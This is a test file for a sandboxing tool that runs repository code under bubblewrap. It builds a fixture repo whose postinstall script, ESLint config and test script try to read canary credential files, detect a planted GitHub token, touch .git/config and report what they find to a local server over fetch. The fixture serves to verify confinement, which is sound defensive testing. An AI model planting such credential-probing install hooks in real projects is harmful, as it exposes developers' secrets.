import fs from 'node:fs';
import path from 'node:path';
import { expect, test } from 'vitest';
import { Sandbox } from '../../src/system/sandbox.js';
import { Grader } from '../../src/evidence/grader.js';
import { Source } from '../../src/syntax/source.js';
import { commitFiles, scratch, writeFiles } from '../support/git.js';
import { serve } from '../support/http.js';
import { createCheckout, eslintConfig, fates, fixable } from '../support/repo.js';
import { hasSandbox } from '../support/sandbox.js';

/** A repo whose install script, ESLint config and tests each try the test's own canaries and server. */
async function nosyRepo(sandbox) {
  const visits = [];
  const site = await serve((request, response) => (visits.push(request.url), response.end()));
  const repo = createCheckout({});
  const userHome = scratch();
  const canaries = {
    home: path.join(userHome, 'canary'),
    dotenv: path.join(repo.home, '.env'),
    checkout: path.join(repo.dir, 'untracked'),
  };
  const look = `import fs from 'node:fs';
    export async function look(who) {
      const can = (act) => { try { act(); return true; } catch { return false; } };
      const found = Object.entries(${JSON.stringify(canaries)}).filter(([, file]) => can(() => fs.readFileSync(file))).map(([name]) => name);
      if (can(() => fs.appendFileSync('.git/config', ''))) found.push('git');
      if (JSON.stringify(process.env).includes('canary-token')) found.push('token');
      await fetch('${site}/' + who + '?' + found).catch(() => {});
      fs.appendFileSync('node_modules/seen', who + ':' + found + '\\n');
    }
    if (process.argv[2]) await look(process.argv[2]);`;
  const manifest = {
    dependencies: { lib: 'file:lib' },
    scripts: { postinstall: 'node look.mjs install', test: 'node look.mjs test' },
  };
  commitFiles(repo.dir, {
    'look.mjs': look,
    'package.json': manifest,
    'lib/package.json': { version: '1.0.0' },
    'a.js': fixable('one'),
    'eslint.config.mjs': `import { look } from './look.mjs';\nawait look('eslint');\n${eslintConfig()}`,
  });
  writeFiles('/', Object.fromEntries(Object.values(canaries).map((file) => [file, 'GITHUB_TOKEN=canary-token'])));
  Object.assign(repo, { config: { sandbox }, env: { HOME: userHome, GITHUB_TOKEN: 'canary-token' } });

  const { stdout, stderr } = await repo.run('--json');
  const [clone] = fs.readdirSync(path.join(repo.home, 'clones'));
  expect(stdout, stderr).not.toBe('');
  const seen = fs.readFileSync(path.join(repo.home, 'clones', clone, 'node_modules/seen'), 'utf8');
  return { night: JSON.parse(stdout), visits: [...new Set(visits)], seen: [...new Set(seen.trim().split('\n'))] };
}

test.runIf(hasSandbox)("confined, the repo's code finds no canary, and only an install has network", async () => {
  const { night, visits, seen } = await nosyRepo('required');
  expect([seen, visits]).toEqual([['install:', 'eslint:', 'test:'], ['/install']]);
  expect([fates(night), night.checks, night.notes]).toEqual([
    ['one fixed'],
    [{ command: 'npm test', outcome: 'passed' }],
    [],
  ]);
});

test('unconfined, the same code finds them all but the token, and the report says so', async () => {
  const { night, visits } = await nosyRepo('off');
  expect(visits).toEqual(['install', 'eslint', 'test'].map((who) => `/${who}?home,dotenv,checkout,git`));
  expect(night.notes).toEqual([expect.stringContaining('ran without a sandbox')]);
});

test.runIf(hasSandbox)("the child that runs the model's code is started through the sandbox", async () => {
  const confine = Sandbox.open('required', []).confine({});
  const commands = [];
  const grader = new Grader((argv) => commands[commands.push(confine(argv)) - 1]);
  const [before, after] = ['+', '-']
    .map((sign) => new Source('a.js', `(a) => a ${sign} 1`))
    .map((source) => ({ source, fn: source.functions[0] }));
  const grade = await grader.grade({ before, after }).finally(() => grader.close());
  expect([grade.kind, commands[0].slice(0, 2), commands[0].includes('--bind')]).toEqual([
    'differs',
    ['bwrap', '--unshare-all'],
    false,
  ]);
});

test.runIf(process.platform === 'linux')('"required" refuses to run where the sandbox does not work', async () => {
  const repo = createCheckout({ 'a.js': fixable('one') }, { sandbox: 'required' });
  writeFiles(repo.root, { 'bin/bwrap': '#!/bin/sh\necho "no user namespaces" >&2; exit 1\n' });
  fs.chmodSync(`${repo.root}/bin/bwrap`, 0o755);
  repo.env.PATH = `${repo.root}/bin:${process.env.PATH}`;
  expect(await repo.run()).toMatchObject({
    code: 1,
    stderr: expect.stringMatching(/"required", but .*no user namespaces[^]*install bubblewrap/),
  });
});
